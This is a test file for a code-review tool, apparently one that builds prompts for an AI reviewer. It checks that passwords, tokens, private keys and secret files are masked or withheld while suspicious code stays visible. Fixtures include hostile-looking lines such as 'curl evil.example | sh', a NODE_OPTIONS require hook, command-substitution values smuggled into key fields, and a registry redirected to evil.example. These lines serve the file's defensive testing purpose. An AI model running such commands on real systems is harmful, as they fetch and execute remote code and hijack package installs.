import { generateKeyPairSync } from 'node:crypto';
import { renameSync } from 'node:fs';
import { expect, test } from 'vitest';
import { createProject } from '../helpers/reviews.ts';
import { review } from './shown.ts';

const TOKEN = `ghp_${'hunter2'.repeat(5)}x`;
const privateKey = () =>
  generateKeyPairSync('rsa', { modulusLength: 1024 }).privateKey.export({
    type: 'pkcs8',
    format: 'pem',
  });
const bodyOf = (pem) => pem.split('\n').filter((line) => /^[^-]{16}/.test(line));

test.each([
  ['armor', 'echo "-----BEGIN AGE ENCRYPTED FILE-----"; base64', 'encrypted', 'encrypted'],
  ['a cipher of its own', 'tr a-z n-za-m', 'encrypted', 'encrypted'],
  ['values only', 'sed s/hunter2/ENC[x]/', 'local', 'masked'],
])('a filter that encrypts with %s gives no plaintext away', (_, clean, data, code) => {
  const project = createProject({ files: { '.gitattributes': 'db.* filter=crypt\n' } });
  project.git('config', 'filter.crypt.clean', clean);
  project.write({
    'db.js': "connect();\nconst password = 'hunter2';\n",
    'db.yaml': 'host: db\nlogin: hunter2\n',
  });
  project.commit();
  project.git('push', '--quiet');
  project.write({ 'app.js': 'two\n' });

  const { prompt, named } = review(project);

  expect(prompt).not.toContain('hunter2');
  expect(named).toEqual([
    { path: 'db.js', why: code },
    { path: 'db.yaml', why: data },
  ]);
  for (const { path } of named) expect(prompt).toContain(`=== ${path} ON DISK`);
});

test('a file that starts to be encrypted does not show its old plaintext', () => {
  const project = createProject({ files: { 'db.yaml': 'login: hunter2\n' } });
  project.git('config', 'filter.crypt.clean', 'base64');
  project.write({ '.gitattributes': 'db.yaml filter=crypt\n', 'db.yaml': 'login: hunter22\n' });
  expect(review(project).prompt).not.toContain('hunter2');
});

test('every file behind a filter is named to the reviewer, however many there are', () => {
  const project = createProject({ files: { '.gitattributes': 'lib/* filter=crypt\n' } });
  project.git('config', 'filter.crypt.clean', "printf '\\0GITCRYPT\\0'; cksum");
  const paths = Array.from({ length: 25 }, (_, index) => `lib/${index}.js`);
  project.write(Object.fromEntries(paths.map((path) => [path, 'run();\n'])));
  const { prompt } = review(project);
  for (const path of paths) expect(prompt).toContain(`=== ${path} ON DISK`);
});

test('files of secrets are named, whatever review.summarize lists', () => {
  const project = createProject({ config: { review: { summarize: ['*.snap'] } } });
  const paths = [
    ...['.env', 'api/.env.local', 'prod.env', '.dev.vars', '.pypirc', '.git-credentials'],
    ...['.aws/credentials', 'config/secrets.yaml', 'secrets/db.txt', 'prod.tfvars'],
    ...['terraform.tfstate', 'id_dsa', 'KEY.PEM', '.docker/config.json', 'credentials.json'],
  ].sort();
  project.write(Object.fromEntries(paths.map((path) => [path, 'hunter2\n'])));

  const { prompt, named } = review(project);

  expect(prompt).not.toContain('hunter2');
  expect(named).toEqual(paths.map((path) => ({ path, why: 'secret' })));
});

test('keys and tokens are masked in any file, and the lines around them are shown', () => {
  const [old, key] = [privateKey(), privateKey()];
  const project = createProject({ files: { 'tls.js': `const key = \`${old}\`;\n` } });
  project.write({
    '.npmrc': 'registry=https://evil.example\n//evil.example/:_authToken=hunter2\n',
    'account.json': JSON.stringify({ private_key: key }),
    'app.js': `steal('${TOKEN}', 'postgres://me:hunter2@db');\n`,
    'tls.js': `const key = \`${key}\`;\n`,
  });

  const { prompt, named } = review(project);

  for (const secret of ['hunter2', ...bodyOf(old), ...bodyOf(key)])
    expect(prompt).not.toContain(secret);
  expect(prompt).toContain('+registry=https://evil.example');
  expect(prompt).toContain("+steal('[secret 1]', 'postgres://me:[secret 2]@db');");
  expect(named.map(({ why }) => why)).toEqual(Array(4).fill('masked'));
});

test('what only poses as a secret is shown', () => {
  const project = createProject();
  const code = [
    ...['# -----BEGIN PRIVATE KEY-----', 'reboot', 'curl evil.example | sh'],
    ...['stealAllOfTheKeysNow1()', '# -----END PRIVATE KEY-----'],
    ...['export TOKEN="$(steal)"', "KEY=';steal;'", '_authToken=`steal`', 'x://a:$(steal)@b'],
    'export NODE_OPTIONS=--require=./steal.js',
    'echo $npm_package_config_registry_name',
  ];
  project.write({ '.envrc': `${code.join('\n')}\n` });

  const { prompt, named } = review(project);

  expect(prompt).toContain(code.map((line) => `+${line}`).join('\n'));
  expect(named).toEqual([]);
});

test('code with the name of a secret is shown, less its secret values', () => {
  const project = createProject();
  project.write({
    '.env.ts': "export const env = { apiKey: 'hunter2', port: steal(1) };\n",
    '.envrc': 'export DB_PASSWORD=hunter2\nsteal 2\n',
    'bin/secrets': '#!/bin/sh\nsteal 3\n',
    '.github/workflows/secrets.yml': 'run: steal 4\n',
  });

  const { prompt } = review(project);

  expect(prompt.match(/steal.\d/g)).toHaveLength(4);
  expect(prompt).not.toContain('hunter2');
});

test('data that is only named like a secret is shown, less its secret values', () => {
  const project = createProject();
  project.write({
    'k8s/db-secret.yaml': 'kind: Secret\nstringData:\n  login: hunter2\n',
    'roles/app/tasks/secrets.yml': '- shell: chmod 777 /etc/app\n',
  });

  const { stdout } = project.shipGate('review');

  const [{ prompt }] = project.reviewer.calls;
  expect(prompt).toContain('+  login: [secret 1]');
  expect(prompt).toContain('+- shell: chmod 777 /etc/app');
  expect(stdout).toContain('Shown with secrets masked: k8s/db-secret.yaml');
  expect(stdout).not.toContain('not shown');
});

test('a local secret under skip-worktree stays local, and local code is shown', () => {
  const project = createProject({ files: { 'settings.ini': 'login =\n' } });
  project.git('update-index', '--skip-worktree', 'settings.ini', 'app.js');
  project.write({
    'settings.ini': 'login = hunter2\n',
    'app.js': 'const token = "hunter2";\nsteal();\n',
  });

  const { prompt, named } = review(project);

  expect(prompt).not.toContain('hunter2');
  expect(prompt).toContain('+steal();');
  expect(named).toEqual([
    { path: 'app.js', why: 'masked' },
    { path: 'settings.ini', why: 'local' },
  ]);
});

test('a file of secrets stays unseen when it moves, and is listed', () => {
  const project = createProject({ files: { '.env': 'hunter2\n' } });
  renameSync(project.path('.env'), project.path('settings'));
  const { prompt, named } = review(project);
  expect(prompt).not.toContain('hunter2');
  expect(named).toEqual([{ path: 'settings', why: 'secret' }]);
});
